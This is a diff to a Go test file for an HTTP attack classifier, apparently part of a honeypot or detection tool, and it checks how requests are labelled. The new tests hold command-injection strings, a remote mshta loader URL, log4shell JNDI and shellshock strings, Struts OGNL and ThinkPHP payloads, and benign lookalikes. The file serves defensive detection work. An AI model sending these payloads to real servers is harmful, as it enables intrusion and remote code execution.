@@ -42,9 +42,12 @@ func example(u rule, choice int) *capture.Event {
 	texts := [partCount]string{partPath: "/x"}
 	for _, c := range u.conditions {
 		text := strings.Join(c.patterns[choice%len(c.patterns)], "z")
-		if in := c.parts[0]; in == partPath {
+		switch in := c.parts[0]; in {
+		case partPath:
 			texts[in] = "/" + strings.TrimPrefix(text, "/")
-		} else {
+		case partCommand:
+			texts[partURL] = "a=1" + strings.Replace(strings.Trim(text, "z"), " *", "+-a", 1)
+		default:
 			texts[in] += text
 		}
 	}
@@ -189,6 +192,70 @@ func TestTheMostSevereAreKept(t *testing.T) {
 		found[0].CVE != "CVE-2021-44228" || found[maxMatches-1].Severity != capture.SeverityMedium {
 		t.Errorf("got %v", found)
 	}
+}
+
+func TestInjectedCommands(t *testing.T) {
+	for want, fields := range map[string][]string{
+		"command-injection": {
+			"ip=127.0.0.1;id", "c=a|id", "c=%0aid", "c=1%26%26ls", "c=name||id", "host=a.example%3Bid", "q=test;pwd",
+			"h=a;ping+-c+1+abc.oast.example.net", "h=name|sleep+5", "h=a+%26+ping+a.example", "u=bob';id+%23",
+			"h=name;/usr/bin/id", "cmd=id", "c=powershell.exe+-e+ZQBjAGgAbwAgAGgAZQBsAGwAbwA=", "h=1%0d%0auname+-a",
+		},
+		"": {
+			"fields=name|id", "a=1;id=3", "fields=name;id;title", "sort=-date|id", "lang=en|id", "c=id", "a=1&id",
+			"q=dog|cat", "q=1;+cat+food", "q=tired;+sleep+8+hours", "q=ls+-la", "a=1;identity", "a=1&&id=3", "cmd=ping",
+			"ua=Mozilla/5.0+(Linux;+id;+x)", "next=/a%3Fb%3D1%26id", "prompt=a;id", "q=powershell-examples",
+			"accept=text/html;+type+a", "q=what+does+a;id+do",
+		},
+	} {
+		for _, field := range fields {
+			wantNames(t, Shipped(), sent("GET /x?"+field, ""), want)
+			wantNames(t, Shipped(), sent("POST /x", field, "Content-Type: application/x-www-form-urlencoded"), want)
+		}
+	}
+	wantNames(t, Shipped(), sent("POST /x", `{"a":{"host":"name;id"}}`), "command-injection")
+	wantNames(t, Shipped(), served(sent("GET /?ip=1;id", "")), "command-injection")
+}
+
+func TestEverydayRequests(t *testing.T) {
+	for target, want := range map[string]string{
+		"/ReportServer": "sql-server-reports", "/_next/static/chunks/a.js": "nextjs", "/api": "api-root",
+		"/static/js/main.1a2b.js": "script-bundle", "/zc?action=getInfo": "spotify-connect",
+		"/odinhttpcall1700000": "nmap-http", "/v1/audio/speech": "openai-api",
+		"/x?c=mshta+http://203.0.113.45/a.hta": "windows-loader",
+		"/api/zork":                            "", "/v1/zork": "", "/zork.js": "", "/zork.php": "", "/static/zork": "", "/zc": "",
+	} {
+		wantNames(t, Shipped(), sent("GET "+target, ""), want)
+	}
+	wantNames(t, Shipped(), sent("POST /", `{"jsonrpc":"2.0", "method": "eth_blockNumber"}`), "ethereum-rpc")
+}
+
+func TestAProductComesBeforeAKindOfAttack(t *testing.T) {
+	const java = "%{(#_memberAccess).(new java.lang.ProcessBuilder())}"
+	wantNames(t, Shipped(), sent("GET /a", "", "Content-Type: "+java),
+		"struts-content-type ognl-injection java-expression")
+	wantNames(t, Shipped(), sent("POST /", `"$1:__proto__:then" process.mainModule.require`, "Next-Action: x"),
+		"react2shell node-code")
+	wantNames(t, Shipped(), sent("POST /a", "_method=__construct&a=java.lang.ProcessBuilder"),
+		"thinkphp-method java-expression")
+}
+
+func TestByPath(t *testing.T) {
+	for target, want := range map[string]bool{"/a/eval-stdin.php": true, "/board.cgi?cmd=a": false, "/.env": false} {
+		if found := Shipped().Match(sent("GET "+target, "")); len(found) != 1 || found[0].ByPath != want || found[0].Own {
+			t.Errorf("%s: got %+v", target, found)
+		}
+	}
+}
+
+func TestARefererOnlyCarriesWhatAttacksAServerThere(t *testing.T) {
+	for referer, want := range map[string]string{
+		"https://search.example/?q=union+select": "", "https://blog.example/?q=<script>alert(1)": "",
+		"${jndi:ldap://192.0.2.1/a}": "log4shell", "() { :; }; true": "shellshock",
+	} {
+		wantNames(t, Shipped(), served(sent("GET /", "", "Referer: "+referer)), want)
+	}
+	wantNames(t, Shipped(), sent("GET /a", "", "Referer: /a", "X-A: 1 union select 2"), "sql-injection")
 }
 
 func FuzzMatch(f *testing.F) {
